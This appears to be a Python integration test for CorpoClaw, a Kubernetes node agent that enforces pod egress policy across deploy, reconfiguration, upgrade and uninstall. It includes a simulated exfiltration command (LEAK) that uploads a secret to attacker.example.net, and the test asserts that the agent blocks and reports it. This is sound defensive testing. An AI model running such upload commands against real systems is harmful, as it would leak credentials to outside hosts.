# SPDX-License-Identifier: Apache-2.0
"""A cluster of one node, and that node's life, however CorpoClaw is deployed to it."""

import json

import pytest

from rig.agent import Agent
from rig.containerd.client import CriError
from rig.egress_cases import CURL, SECRET, upload
from rig.internet import GREETING, RESOLVER
from rig.kubernetes import READY, START_TAINT, TENANT, make
from rig.kubernetes.node import PROGRAM, status_of
from rig.machine import wait_for

NODE = "node-1"
OTHER_TAINT = {"key": "example.com/other", "effect": "PreferNoSchedule"}
POLICY = {"version": 1, "egress": {"allow": [{"name": "files.example.com"}]}}
FETCH = f"cd /shared; {CURL} https://files.example.com/hello"
LEAK = "cd /shared; " + upload("https://attacker.example.net")
COPIES = "/etc/corpoclaw/node"


class Site:
    """A cluster with one node, for which it is the kubelet. A subclass deploys CorpoClaw."""

    home = "corpoclaw"

    def __init__(self, machine, server, node):
        self.machine, self.server, self.node = machine, server, node
        self.keeper = None
        self.fleet = machine.make_folder()
        (self.fleet / "policies").mkdir()
        (self.fleet / "policies/acme.yaml").write_text(json.dumps(POLICY))
        key = self.bundle("keygen", "key.pem", "--name", "ops").strip()
        self.sign()
        self.agent_settings = {
            "dns": RESOLVER,
            "spare_slots": 0,
            "pods": {"cri": str(node.socket)},
            "fleet": {"name": "test", "keys": [key]},
        }
        self.env = {"NODE_NAME": NODE, "KUBERNETES_SERVICE_HOST": "127.0.0.1"}
        self.env["KUBERNETES_SERVICE_PORT"] = str(server.port)
        labels = {"kubernetes.io/os": "linux", "zone": "a"}
        server.create(
            make("Node", NODE, labels=labels, spec={"taints": [START_TAINT, OTHER_TAINT]})
        )
        server.create(make("RuntimeClass", "agents", handler="kata-qemu"))
        server.create(make("Namespace", "plain"))
        server.create(make("Namespace", "agents", labels={TENANT: "acme"}))

    def bundle(self, *arguments):
        argv = self.machine.corpoclaw, "bundle", *arguments
        return self.machine.run(*argv, cwd=self.fleet).check().stdout

    def sign(self):
        signer = "--fleet", "test", "--key", "key.pem", "--name", "ops"
        self.bundle("build", "policies", "bundle", *signer)

    def place(self, pod):
        return self.server.create(pod | {"spec": pod["spec"] | {"nodeName": NODE}})

    def run_pod(self, namespace, name):
        spec = {"runtimeClassName": "agents", "containers": [{"name": "a", "image": "busybox"}]}
        uid = self.place(make("Pod", name, namespace, spec=spec))["metadata"]["uid"]
        return self.node.cri.run_pod(name, namespace, "kata-qemu", uid=uid)

    def wait_until(self, words="this node is ready"):
        """For the keeper's latest words, and returns what its readiness probe then says."""

        def said():
            return words in self.keeper.output("stderr")[self.heard :]

        try:
            wait_for(said, words, pause=0.1)
        except TimeoutError as error:
            raise AssertionError(self.keeper.output("stderr")) from error
        self.heard = len(self.keeper.output("stderr"))
        return status_of(self.keeper)

    def start(self, command, env, mounts=None, **settings):
        mounts = {"/settings": self.node.settings, **(mounts or {})}
        self.keeper = self.node.start_keeper(self.home, command, self.env | env, mounts, **settings)
        self.heard = 0

    def stop(self):
        assert self.node.stop_keeper(self.keeper) == 0


def releases(node):
    return {path.name for path in node.path("/opt/corpoclaw").iterdir()} - {"current", ".draft"}


def check_life(site, internet):
    node, server = site.node, site.server
    chain = node.cni_dir("kata-qemu") / "10-pods.conflist"
    primary, containerd = chain.read_text(), node.config.read_text()
    shared = site.machine.make_folder()
    (shared / "ca.pem").write_text(internet.ca)
    internet.reset()

    def own():
        return server.get("Node", NODE)

    def reported():
        return json.loads(own()["metadata"]["annotations"]["corpoclaw.io/bundle"])

    def on_host(*arguments):
        return site.keeper.exec(PROGRAM, "node", "exec", *arguments).check().stdout

    site.deploy()
    assert site.wait_until()["ready"]
    assert (own()["metadata"]["labels"][READY], own()["spec"]["taints"]) == ("true", [OTHER_TAINT])
    before = reported()
    assert before["enforced_digest"]
    assert "zone=a\n" in node.path(f"{COPIES}/labels").read_text()
    assert node.path(f"{COPIES}/cluster-token").stat().st_mode & 0o777 == 0o600

    governed = site.run_pod("agents", "worker").start(mounts={"/shared": shared})
    site.run_pod("plain", "bystander").remove()
    assert governed.exec("sh", "-c", FETCH).stdout == GREETING
    assert [box["tenant"] for box in json.loads(on_host("ps", "--json"))] == ["acme"]

    # The network's own plugin starts again, and writes its chain without us.
    chain.write_text(primary)
    wait_for(lambda: "corpoclaw" in chain.read_text(), "our place in the chain")

    on_host("agent", "stop")
    wait_for(lambda: site.keeper.output("stderr").count("ready, with its state") > 1, "an agent")

    # Bad settings hold up no bundle.
    (site.fleet / "policies/other.yaml").write_text("version: 1\n")
    site.sign()
    site.configure(POLICY | {"egres": {}})
    assert "egres" in site.wait_until("the new settings are not in force")["problems"][0]
    site.keeper.exec(PROGRAM, "node", "status", "--alive").check()
    on_host("agent", "check")
    wait_for(lambda: int(reported()["serial"]) > int(before["serial"]), "the next bundle")
    site.configure(POLICY | {"limits": {"time": "9h"}})
    assert site.wait_until()["ready"]

    # Between two pods of the DaemonSet there is no agent, and no valid token.
    [first] = releases(node)
    site.stop()
    with pytest.raises(CriError, match="corpoclaw"):
        site.run_pod("agents", "too-early")
    site.run_pod("plain", "from-the-cache").remove()
    node.cri.run_pod("unknown-to-the-server", "kube-system", "kata-qemu").remove()
    assert governed.exec("sh", "-c", FETCH).stdout == GREETING

    site.machine.write(node.path("/opt/corpoclaw/unused/bin/corpoclaw"), "")
    site.deploy("second")
    assert site.wait_until()["ready"]
    assert first in releases(node), "its supervisor still runs from there"
    assert ("unused" in releases(node), node.restarts) == (False, 1)

    site.begin_uninstall()
    assert not site.wait_until("1 governed pod(s) still run")["ready"]
    assert READY not in own()["metadata"]["labels"]
    assert governed.exec("sh", "-c", FETCH).stdout == GREETING
    governed.exec("sh", "-c", f"({LEAK}) >/dev/null 2>&1 &")
    wait_for(
        lambda: server.get("Pod", "worker", "agents")["metadata"].get("deletionGracePeriodSeconds"),
        "the pod's deletion",
    )
    told = [
        e
        for e in server.get("Event", "", "agents")["items"]
        if e["involvedObject"]["name"] == "worker"
    ]
    assert any("attacker.example.net" in event["message"] for event in told), told
    assert SECRET not in repr(internet.seen().requests)

    assert site.wait_until("removed from this node")["ready"]
    site.end_uninstall()
    for path in "/opt/corpoclaw", "/etc/corpoclaw":
        assert not node.path(path).exists(), list(node.path(path).rglob("*"))
    assert (json.loads(chain.read_text()), node.config.read_text()) == (
        json.loads(primary),
        containerd,
    )
    assert (node.plugin.exists(), node.restarts) == (False, 2)
    assert "corpoclaw.io/bundle" not in own()["metadata"].get("annotations", {})

    log = Agent(site.machine)
    log.env["CORPOCLAW_STATE_DIR"] = str(node.state_dir)
    log.cli("log", "verify").check()
    events = log.events()
    opened = [e for e in events if e["type"] == "connection" and e["state"] == "open"]
    assert len(opened) == 3
    assert [e["type"] for e in events if e["type"] in ("kill", "loss")] == ["kill"]
    assert [e.get("refused") or False for e in events if e.get("action") == "reload"] == [False]
